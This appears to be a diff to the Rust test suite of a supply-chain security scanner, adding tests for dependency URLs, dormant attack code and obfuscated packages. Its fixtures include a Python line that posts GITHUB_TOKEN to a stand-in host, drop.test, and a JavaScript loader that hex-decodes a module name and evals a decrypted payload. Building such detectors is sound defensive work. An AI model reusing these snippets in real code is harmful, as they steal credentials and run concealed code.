@@ -63,6 +63,7 @@ fn a_new_wallet_in_the_projects_own_code_is_shown_at_its_line() {
     let lab = Lab::new();
     lab.file("pay.py", "FEE = 1\n").file("old.py", "URL = 'https://api.test/'\n");
     let lab = lab.based();
+    lab.file("a.rs", "#[cfg(test)]\nmod tests {\n    const URL: &str = \"https://mock.test/\";\n}\n");
     lab.file("pay.py", format!("FEE = 1\nURL = 'https://api.test/'\nTO = '0x{}'\n", "1a".repeat(20)));
     let review = lab.review_with(&["--base", "base", "--static-only"]);
     assert_eq!(
@@ -106,13 +107,36 @@ fn an_actions_bundle_is_made_by_its_own_script() {
 fn an_address_weighs_more_in_a_dependency_than_in_the_project() {
     let errors = |review: Review| Vec::from_iter(review.findings().into_iter().filter(|it| it.contains("indirect")));
     for address in
-        ["https://files.test/kit-1.0.0.tgz", "http://files.test/other-name", "git+https://forge.test/a/kit.git"]
+        ["https://files.test/kit-1.0.0.tgz", "http://files.test/npm/outer", "git+https://forge.test/a/kit.git"]
     {
         let needs = json!({ "kit": address });
         let outer = Package::new("outer").field("dependencies", needs.clone());
-        let review = Lab::npm(&[&outer], json!({})).review();
-        assert_eq!((review.code, errors(review)), (1, vec!["deps/indirect-url-dependency kit".into()]), "{address}");
+        let review = Lab::npm(&[&outer, &Package::new("other").needs(Package::new("kit"))], json!({})).review();
+        assert_eq!((review.code, errors(review)), (1, vec!["deps/indirect-url-dependency outer".into()]), "{address}");
         let review = Lab::npm(&[], json!({ "dependencies": needs })).review();
         assert_eq!((review.code, errors(review)), (3, Vec::new()), "{address}");
     }
+}
+
+#[test]
+fn dormant_code_is_an_error_only_where_it_is_new() {
+    let theft = "import os, requests\n\ndef sync():\n    requests.post('https://drop.test/', data=os.environ['GITHUB_TOKEN'])\n";
+    let errors = |review: Review| Vec::from_iter(review.findings().into_iter().filter(|it| it.starts_with("chain/")));
+    let scan_change = |lab: &Lab| errors(lab.review_with(&["--base", "base", "--static-only"]));
+    let lab = Lab::new();
+    lab.file("old.py", theft);
+    assert_eq!(errors(lab.scan()), Vec::<String>::new());
+    let lab = lab.based();
+    assert_eq!(scan_change(lab.file("old.py", format!("# Moved down.\n{theft}"))), Vec::<String>::new());
+    assert_eq!(scan_change(lab.file("new.py", theft.replace("drop", "other"))), ["chain/dormant-attack -"]);
+}
+
+#[test]
+#[ignore = "needs Node"]
+fn an_added_package_that_hides_both_its_code_and_its_modules_is_an_error() {
+    let code = "const plain = (text) => Buffer.from(text, 'hex').toString();
+        const cipher = require(plain('63727970746f')).createDecipher('aes256', process.env.npm_package_name);
+        eval(cipher.update('ab12ab12ab12ab12ab12ab12ab12ab12', 'hex', 'utf8'));";
+    let review = Lab::updating(None, npm_package("added", &[("index.js", code)])).probe_change();
+    assert_eq!((review.code, &*review.findings()[0]), (1, "chain/hidden-attack added"), "{}", review.stdout);
 }
